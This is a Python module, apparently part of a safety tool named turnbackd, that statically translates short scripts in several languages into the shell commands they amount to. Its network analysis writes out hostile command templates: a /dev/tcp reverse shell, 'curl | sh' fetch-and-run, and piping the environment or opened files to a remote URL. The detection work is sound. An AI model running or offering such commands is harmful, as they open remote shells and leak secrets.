"""The shell commands that a short program in Python, JavaScript, Ruby, Perl or PHP amounts to.

This is no parser of those languages. It finds well-known calls outside strings and comments, and reads
their arguments where those are made of literals, simple variables and the home or current directory.
"""

import re
import shlex
from collections.abc import Iterator

from turnbackd.shell import powershell
from turnbackd.shell.model import UNKNOWN

_MAX_LENGTH = 20_000
_MAX_CALLS = 50
_STRING = r"""'''.*?'''|\"\"\".*?\"\"\"|'(?:[^'\\\n]|\\.)*+'|"(?:[^"\\\n]|\\.)*+"|`[^`]*`"""
_STRING_OR_COMMENT = re.compile(rf"(?P<string>{_STRING})|(?<!\S)(?:#|//)[^\n]*", re.DOTALL)
# The patterns below read code in which each string has been replaced by its number, as in `§3§`.
_CALL = re.compile(
    r"\b(?:(?P<tree>rmtree|rm_rf|rm_r|remove_tree|remove_dir|remove_entry|rmSync|rmdirSync|removeSync"
    r"|emptyDirSync|rimraf(?:\.sync|Sync)?|(?:fs|promises|Deno)\.(?:rm|remove))"
    r"|(?P<file>os\.remove|unlink|unlinkSync|File\.delete)"
    r"|(?P<run>system|popen|Popen|subprocess\.\w+|check_call|check_output|exec|execSync|execFileSync"
    r"|spawn|spawnSync|shell_exec|passthru))\b\s*(?:\(|(?=§))"
)
_WRITES = re.compile(
    r"\b(?:(?P<mv>shutil\.move|os\.rename|os\.replace|renameSync|FileUtils\.mv)|(?P<open>(?<!\.)open)"
    r"|(?P<cp>shutil\.copy(?:2|file)?|copyFileSync)|writeFileSync|File\.write|file_put_contents"
    r"|(?P<path>Path[(.][^;\n=]{0,200}?\))\.(?:(?P<writes>write_text|write_bytes)|unlink))\s*\("
)
_PIECE = re.compile(
    r"(?P<home>(?:\w+\.)*(?:home|homedir|HOME)\b(?:\(\))?|require\(§\d+§\)\.homedir\(\)|\$ENV\{HOME\})"
    r"|(?P<cwd>(?:\w+\.)*(?:getcwd|cwd|pwd)\b(?:\(\))?)"
    r"|(?P<environment>(?:\w+\.)*(?:environ(?:\.get)?|getenv|\$?ENV)[\[({]§(?P<key>\d+)§[\])}])"
    r"|require\(§\d+§\)|[rfb]?§(?P<slot>\d+)§|[\w.]++\(|(?P<name>[A-Za-z_$][\w.]*+)"
)
_ASSIGNMENT = re.compile(r"(?<![\w.$])([A-Za-z_$]\w*+)\s*=(?![=>])([^;\n]{1,200})")
_FETCHES = re.compile(
    r"\b(?:urlopen|(?:requests|httpx|axios|https?)\.(?:get|post|put|request)|fetch\s*\(|Net::HTTP|URI\.open"
    r"|LWP::|HTTPS?Connection)"
)
_EVALUATES = re.compile(r"(?<![\w.])(?:exec|eval)\b")
_OPENS = re.compile(r"\b(?:open|readFileSync|createReadStream|File\.read|file_get_contents|Path)\s*\(")
_WHOLE_ENVIRONMENT = re.compile(
    r"os\.environ\b(?!\[|\.get|\.setdefault)|process\.env\b(?![.\[])|\bENV\.to_|%ENV"
)
_SOCKET = re.compile(r"(?i)\b(?:socket|fsockopen|TCPSocket|net\.connect)\b")


def as_shell(code: str, language: str, home: str) -> Iterator[str]:
    if language in ("pwsh", "powershell"):
        yield powershell.as_shell(code[:_MAX_LENGTH], home)
        return
    program = _Program(code[:_MAX_LENGTH], home)
    yield from program.local_effects()
    yield from program.writes()
    yield from program.network_effects()
    if language in ("perl", "ruby", "php"):
        yield from (literal[1:-1] for literal in program.literals[:_MAX_CALLS] if literal.startswith("`"))


class _Program:
    def __init__(self, code: str, home: str) -> None:
        self.literals: list[str] = []
        self._home = home
        self._code = _STRING_OR_COMMENT.sub(self._lift, code.replace("§", ""))
        self._variables = dict(_ASSIGNMENT.findall(self._code))

    def local_effects(self) -> Iterator[str]:
        for call, _ in zip(_CALL.finditer(self._code), range(_MAX_CALLS), strict=False):
            first, *others = self._arguments(call.end())
            if call["run"] is None:
                yield shlex.join(["rm", "-r" if call["tree"] else "-f", "--", self._path(first)])
            elif first.lstrip().startswith("[") or (others and others[0].lstrip().startswith(("[", "§"))):
                words = (first + "," + (others[0] if others and "=" not in others[0] else "")).split(",")
                yield shlex.join(self._path(word) for word in words if word.strip(" []"))
            else:
                yield "".join(self._pieces(first)) or ":"

    def writes(self) -> Iterator[str]:
        for call, _ in zip(_WRITES.finditer(self._code), range(_MAX_CALLS), strict=False):
            first, second, *_ = [*self._arguments(call.end()), ""]
            if call["mv"] or call["cp"]:
                yield shlex.join(["mv" if call["mv"] else "cp", "--", self._path(first), self._path(second)])
            elif call["path"]:
                yield shlex.join(["tee" if call["writes"] else "rm", "--", self._path(call["path"])])
            elif not call["open"] or re.match("[wa]|r.?[+]", self._path(second.removeprefix(" mode="))):
                yield shlex.join(["tee", "--", self._path(first)])

    def network_effects(self) -> Iterator[str]:
        texts = [self._text(number) for number in range(len(self.literals))]
        if _SOCKET.search(self._code) and any(
            re.match(r"(/bin/)?(ba|z)?sh\b(?: -i|$)", text) for text in texts
        ):
            yield f"sh -i >& /dev/tcp/{UNKNOWN}/0"
        url = next((text for text in texts if re.match("https?://", text)), None)
        if url is None or not (_FETCHES.search(self._code) or "file_get_contents" in self._code):
            return
        request = f"curl {shlex.quote(url)}"
        if _EVALUATES.search(self._code):
            yield f"{request} | sh"
        if _WHOLE_ENVIRONMENT.search(self._code):
            yield f"env | {request} -d @-"
        for call, _ in zip(_OPENS.finditer(self._code), range(_MAX_CALLS), strict=False):
            if re.search(r"(?i)post|put|data\s*=|body|urlopen\([^)]*,", self._code):
                yield f"{request} -G -T {shlex.quote(self._path(self._arguments(call.end())[0]))}"

    def _lift(self, found: re.Match[str]) -> str:
        if not found["string"]:
            return ""
        self.literals.append(found[0])
        return f"§{len(self.literals) - 1}§"

    def _text(self, number: int | str) -> str:
        literal = self.literals[int(number)]
        text = literal[3:-3] if literal[:3] in ("'''", '"""') else literal[1:-1]
        text = re.sub(r"\$ENV\{HOME\}|[$#]\{[^{}]*(?i:home)[^{}]*\}", lambda _: self._home, text)
        return re.sub(r"[$#]?\{[^{}]+\}", UNKNOWN, re.sub(r"""\\(['"\\])""", r"\1", text))

    def _arguments(self, start: int) -> list[str]:
        arguments, depth = [""], 0
        for character in self._code[start : start + 500]:
            depth += (character in "([{") - (character in ")]}")
            if depth < 0 or (depth == 0 and character in ";\n" and arguments[-1].strip()):
                break
            if character == "," and depth == 0:
                arguments.append("")
            else:
                arguments[-1] += character
        return arguments

    def _pieces(self, expression: str, depth: int = 0) -> list[str]:
        pieces = []
        for piece in _PIECE.finditer(expression):
            if piece["home"] or (piece["key"] and self._text(piece["key"]) == "HOME"):
                pieces.append(self._home)
            elif piece["cwd"]:
                pieces.append(".")
            elif piece["slot"]:
                pieces.append(self._text(piece["slot"]))
            elif piece["name"] in self._variables and depth < 2:
                pieces += self._pieces(self._variables[piece["name"]], depth + 1)[:8]
            elif piece["name"] or piece["environment"] or re.search(r"te?mp", piece[0]):
                pieces.append(UNKNOWN)
        return pieces

    def _path(self, expression: str) -> str:
        path = "/".join(self._pieces(expression)) or UNKNOWN
        return self._home + path[1:] if path == "~" or path.startswith("~/") else path
